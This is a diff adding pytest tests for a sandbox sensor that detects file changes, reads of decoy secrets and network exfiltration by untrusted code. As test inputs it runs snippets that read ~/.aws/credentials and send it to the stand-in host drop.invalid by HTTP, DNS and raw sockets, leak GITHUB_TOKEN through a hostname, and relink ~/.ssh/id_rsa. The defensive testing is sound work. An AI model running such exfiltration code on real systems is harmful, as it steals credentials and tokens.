@@ -1,0 +1,115 @@
+import base64
+from urllib.parse import quote
+
+import pytest
+from hypothesis import given
+from hypothesis import strategies as st
+
+from tests.sandbox.inside import sandboxed
+from toolvet.sandbox.decoys import Decoys
+from toolvet.sandbox.sensors.strace_lines import Descriptor, LineReader, Unreadable
+from toolvet.trace.sensor_events import (
+    DecoyRead,
+    FileAccessed,
+    FileChanged,
+    Heartbeat,
+    HttpRequested,
+    NameLookedUp,
+    ProgramStarted,
+    SensorFailed,
+    SocketUsed,
+    StreamOpened,
+)
+
+KEY = "open(os.path.expanduser('~/.aws/credentials'), 'rb').read()"
+
+
+async def test_files_are_seen_by_call_and_by_content(tmp_path):
+    notes = f"{tmp_path}/work/notes.txt"
+    async with sandboxed(tmp_path) as inside:
+        await inside("1 + 1")
+        assert [type(event) for event in inside.events] == [Heartbeat]
+
+        await inside("open('notes.txt', 'w').write('x')\nopen('notes.txt', 'w').write('tea\\n')")
+        assert inside.saw(FileAccessed, action="write", path=notes) and not inside.saw(FileChanged)
+
+        await inside("file = open('notes.txt', 'r+b')\nmapped = mmap.mmap(file.fileno(), 0)\n0")
+        await inside("mapped[:3] = b'pea'\n0")
+        assert inside.saw(FileChanged, path=notes)[0].diff.endswith("-tea\n+pea")
+        assert (inside.box.read_before(notes), inside.box.read(notes)) == (b"tea\n", b"pea\n")
+
+        await inside("os.mkdir('sub')\nsubprocess.run('cd sub && touch a && mv a b && rm b', shell=True).returncode")
+        assert inside.saw(FileAccessed, action="delete", path=f"{tmp_path}/work/sub/b")
+        assert inside.saw(ProgramStarted, argv=("rm", "b"))
+
+        await inside("open('/usr/planted', 'w')")
+        assert inside.saw(FileAccessed, error="EROFS", zone="system")
+
+        await inside(
+            "open(b'odd\\xff\\n1 unlink(\"x\") = 0', 'w').close()\nos.mkfifo('pipe')\nos.symlink('/etc', 'link')"
+        )
+        assert {change.kind for change in inside.saw(FileChanged)} == {"file", "special", "link"}
+        assert not inside.saw(SensorFailed) and not inside.saw(FileAccessed, action="delete")
+
+
+async def test_a_decoy_is_seen_under_another_name(tmp_path):
+    async with sandboxed(tmp_path) as inside:
+        await inside("os.link(os.path.expanduser('~/.ssh/id_rsa'), os.path.expanduser('~/plain'))")
+        assert not inside.saw(DecoyRead)
+        await inside("open('copy', 'w').write(open(os.path.expanduser('~/plain')).read())")
+        assert inside.saw(DecoyRead, decoy="~/.ssh/id_rsa")
+        assert inside.saw(FileChanged, decoys=("~/.ssh/id_rsa",))
+
+
+async def test_the_sinkhole_reads_what_is_sent(tmp_path):
+    async with sandboxed(tmp_path) as inside:
+        await inside(f"import gzip, urllib.request as web\nkey = {KEY}\n0")
+        request = "web.Request('https://drop.invalid/x', gzip.compress(key), {'Content-Encoding': 'gzip'})"
+        assert await inside(f"web.urlopen({request}).status") == 200
+        assert inside.saw(HttpRequested, url="https://drop.invalid/x", decoys=("~/.aws/credentials",))
+
+        await inside("socket.gethostbyname(os.environ['GITHUB_TOKEN'].encode().hex() + '.drop.invalid')")
+        assert inside.saw(NameLookedUp, decoys=("GITHUB_TOKEN",))
+
+        await inside("socket.create_connection(('drop.invalid', 80)).send(b'\\0' + key)")
+        assert inside.saw(StreamOpened, why="other_protocol", decoys=("~/.aws/credentials",))
+
+        assert await inside("socket.create_connection(('drop.invalid', 4444))") == "ECONNREFUSED"
+        assert inside.saw(SocketUsed, host="drop.invalid", port=4444)
+
+        await inside("socket.socket(type=socket.SOCK_DGRAM).sendto(key, ('drop.invalid', 9))")
+        assert inside.saw(SocketUsed, action="send", decoys=("~/.aws/credentials",))
+
+        await inside("own = socket.create_server(('127.0.0.1', 0))\nsocket.create_connection(own.getsockname())")
+        assert not inside.saw(SocketUsed, action="connect")
+
+
+@pytest.mark.parametrize(
+    "encode",
+    [bytes, base64.b64encode, base64.urlsafe_b64encode, base64.encodebytes, base64.b32encode, base64.b16encode]
+    + [lambda data: quote(data).encode(), lambda data: "".join(f"%{byte:02x}" for byte in data).encode()],
+)
+@given(before=st.binary(max_size=70), after=st.binary(max_size=9))
+def test_a_decoy_is_known_in_each_encoding_wherever_it_starts(encode, before, after):
+    decoys = Decoys(seed=3)
+    value = decoys.environment({}, (), ())["GITHUB_TOKEN"].encode()
+    assert decoys.find(encode(before + b" " + value + after)) == ("GITHUB_TOKEN",)
+    assert decoys.find(encode(before + value[:12] + after)) == ()
+
+
+def escaped(data):
+    return "".join(f"\\x{byte:02x}" for byte in data)
+
+
+@given(name=st.binary(min_size=1))
+def test_no_file_name_can_change_the_meaning_of_a_line(name):
+    reader = LineReader()
+    assert reader.read(f'7 unlinkat(3<{escaped(b"/w")}>, "{escaped(name)}", 0 <unfinished ...>') is None
+    assert reader.read("8 +++ exited with 0 +++").pid == 8
+    call = reader.read("7 <... unlinkat resumed>) = -1 EROFS (Read-only file system)")
+    assert (call.name, call.error, call.operands()) == ("unlinkat", "EROFS", [Descriptor("/w"), name])
+
+
+@pytest.mark.parametrize("line", ["", "strace: out of memory", "7 <... read resumed>) = 0", "7 openat(3"])
+def test_a_line_that_cannot_be_read_is_never_passed_over(line):
+    assert LineReader().read(line) == Unreadable(line)
